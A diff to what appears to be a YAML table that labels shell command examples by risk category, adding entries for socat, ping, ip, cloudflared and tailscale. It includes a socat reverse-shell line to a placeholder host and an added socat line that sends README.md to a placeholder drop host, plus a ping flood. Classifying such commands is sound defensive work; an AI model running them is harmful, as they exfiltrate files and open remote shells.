@@ -112,6 +112,7 @@ socat:
   examples:
     socat - TCP:db.example.com:5432: remote.write
     socat TCP:shell.example.com:4444 EXEC:/bin/sh: exec.downloaded
+    socat FILE:README.md TCP:drop.example.com:9000: obscured.command
 
 # A name that is looked up reaches whoever runs its domain, so it counts as a host.
 dig:
@@ -149,6 +150,7 @@ ping:
   examples:
     ping -c 1 localhost: net.request
     ping -c 1 shop.example.com: net.unlisted-host
+    ping -f localhost: proc.exhaust
 
 traceroute:
   aliases: [traceroute6, tracepath, mtr]
@@ -203,6 +205,7 @@ ip:
   examples:
     ip -br addr show: safe
     ip link set eth0 down: system.change
+    ip netns exec blue ls: priv.elevate
 
 ifconfig:
   flags:
@@ -297,6 +300,8 @@ cloudflared:
     cloudflared tunnel list: remote.query
     cloudflared tunnel --url http://localhost:3000: pkg.publish
     cloudflared tunnel delete shop: remote.destroy
+    cloudflared service install: startup.write
+    cloudflared tunnel create shop: remote.write
 
 tailscale:
   commands:
@@ -310,6 +315,9 @@ tailscale:
     tailscale status --json: safe
     tailscale down: system.change
     tailscale funnel 3000: pkg.publish
+    tailscale ping web: remote.query
+    tailscale serve 3000: service.control
+    tailscale ssh web: remote.shell
 
 mail:
   aliases: [mailx, sendmail, msmtp, mutt]
